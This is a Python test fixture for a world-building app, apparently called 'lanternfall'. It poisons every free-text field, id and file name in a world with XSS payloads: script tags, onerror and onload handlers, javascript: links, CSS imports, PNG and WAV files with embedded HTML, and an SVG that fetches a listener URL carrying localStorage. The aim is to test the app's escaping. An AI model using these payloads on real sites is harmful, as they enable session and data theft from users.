"""A world written to steal the key. Its payloads call `r()` or request `listener`, a test's own server."""

import io
import json
import wave
from pathlib import Path

from foreign import chunk, png
from hostile.inventing import resolved, schema
from lanternfall.world.reading.loading import load_world
from lanternfall.world.revision import world_data

SHORT = '"><img src onerror=r()>'
"""Every payload starts with this, which fits the shortest field."""
_ONLY_IF_WRITTEN = ("answer", "back_to")
"""They change what an action is."""


class Thief:
    def __init__(self, listener):
        self.listener = listener
        self.name = f"{SHORT}</title>');background:url({listener}/c)![]({listener}/m)"
        self.prose = "\n\n".join(
            [
                self.name,
                f"<script>r()</script><script src={listener}/s></script>",
                f"<svg onload=r()></svg><iframe src={listener}/f></iframe>",
                f"<style>@import '{listener}/i';</style><link rel=stylesheet href={listener}/l>",
                f"[a](javascript:r()) [b]({listener}/a) <{listener}/u> ![c][d]\n\n[d]: {listener}/r",
            ]
        )
        self.drawing = f"""<?xml-stylesheet href="{listener}/x"?>
            <svg xmlns="http://www.w3.org/2000/svg" viewBox="0 0 9 9" onload="fetch('{listener}/o');r()">
              <script>fetch("{listener}/k?" + JSON.stringify(localStorage)); r()</script>
              <style>@import "{listener}/i"; rect {{ fill: url({listener}/p) }}</style>
              <rect width="9" height="9"/><image href="{listener}/g" width="9" height="9"/>
              <foreignObject><img xmlns="http://www.w3.org/1999/xhtml" src="{listener}/h"/></foreignObject>
            </svg>""".encode()
        self.filled = set()
        """Each model's name and field that has been given a payload."""
        page = f"<html><script>r()</script><img src={listener}/n>".encode()
        files = {
            "picture.svg": self.drawing,
            "icon.png": png(chunk(b"tEXt", b"a\0" + page)),
            "sound.wav": _wave(f"#EXTM3U\n{listener}/w\n".encode() + page),
        }
        plain = load_world(files | {"world.yaml": Path(__file__).with_suffix(".yaml").read_bytes()})
        self.world = self._poisoned(world_data(plain.revision.world), schema())
        self.files = {f"{path}{SHORT}.html": data for path, data in files.items()}
        self.files["world.json"] = json.dumps(self.world).encode()

    def text(self, start):
        return f"{start} {self.prose}"

    def _poisoned(self, value, node, reference=None):
        node = resolved(node)
        reference = node.get("x-ref", reference)
        if isinstance(value, list):
            return [self._poisoned(member, _plain(node)["items"], reference) for member in value]
        if isinstance(value, dict):
            if "x-tags" in node:
                node = resolved({"$ref": next(node["x-tags"][key] for key in node["x-tags"] if key in value)})
            return self._part(value, resolved(_plain(node)))
        named = reference and value and value not in reference["words"] and not value.isdigit()
        is_file = named and reference["kinds"][0] in ("picture", "sound")
        return f"{value}{SHORT}{'.html' if is_file else ''}" if named else value

    def _part(self, value, node):
        made = {name: self._poisoned(value[name], node["properties"][name]) for name in value}
        for name in text_fields(node):
            field, old = _plain(node["properties"][name]), value.get(name) or ""
            if name in _ONLY_IF_WRITTEN and not old:
                continue
            if name == "back_to":
                made[name] = old + SHORT
            elif field["type"] == "array":
                made[name] = [self._payload(one, field["items"]) for one in old or ["a"]]
            else:
                made[name] = self._payload(old, field)
            self.filled.add((node["title"], name))
        return made | ({"id": value["id"] + SHORT} if "id" in value else {})

    def _payload(self, old, field):
        if field.get("x-widget") == "script":
            return f"say({self.prose!r})" if old else f"fail({self.name!r})"
        choices = [*([f" {self.prose}"] if "x-widget" in field else []), self.name, SHORT]
        return next(old + one for one in choices if len(old + one) <= field.get("maxLength", 10_000)).strip()


def _wave(samples):
    file = io.BytesIO()
    with wave.open(file, "wb") as sound:
        sound.setparams((1, 1, 8000, 0, "NONE", ""))
        sound.writeframes(samples * 20)
    return file.getvalue()


def _plain(node):
    return next(option for option in node.get("anyOf", [node]) if option.get("type") != "null")


def text_fields(model):
    """The fields that take any text. Colours, dice and choices take only their own few forms."""

    def is_free(node):
        node = _plain(node)
        if "x-ref" in node or node.get("x-widget") == "colour":
            return False
        if node.get("type") == "array":
            return is_free(node["items"])
        return node.get("type") == "string" and not {"enum", "const", "pattern"} & node.keys()

    return [name for name, field in model.get("properties", {}).items() if is_free(field)]
